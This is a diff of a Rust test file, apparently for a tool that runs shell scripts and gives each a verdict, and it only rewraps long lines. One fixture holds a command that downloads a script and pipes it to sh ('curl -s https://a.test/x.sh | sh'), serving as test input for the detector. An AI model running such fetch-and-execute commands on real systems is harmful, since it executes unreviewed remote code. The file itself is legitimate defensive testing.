@@ -6,7 +6,8 @@ use crate::harness::*;
 #[test]
 fn fail_on_follows_the_verdict() {
     let s = Scratch::new();
-    let options = ["--fail-on dangerous", "--fail-on suspicious", "--fail-on suspicious --allow-inconclusive"];
+    let options =
+        ["--fail-on dangerous", "--fail-on suspicious", "--fail-on suspicious --allow-inconclusive"];
     for (script, verdict, statuses) in [
         ("exit 3", "quiet", [3, 3, 3]),
         ("curl -s https://a.test/x.sh | sh", "inconclusive", [123, 123, 0]),
@@ -53,7 +54,9 @@ fn a_program_that_failed_to_start_or_was_cut_short_is_inconclusive() {
 #[test]
 fn lost_events_are_inconclusive() {
     let s = Scratch::new();
-    let job = s.sh("head -c 200M /dev/zero >/tmp/fill; for n in $(seq 5000); do true <absent; done 2>/dev/null; true");
+    let job = s.sh(
+        "head -c 200M /dev/zero >/tmp/fill; for n in $(seq 5000); do true <absent; done 2>/dev/null; true",
+    );
     let run = job.on_machine(["--size", "100000000", "--tmpfs", s.data.to_str().unwrap()]).run();
     assert_ne!(run.doubts("could not be kept").report["dropped_events"], 0);
 }
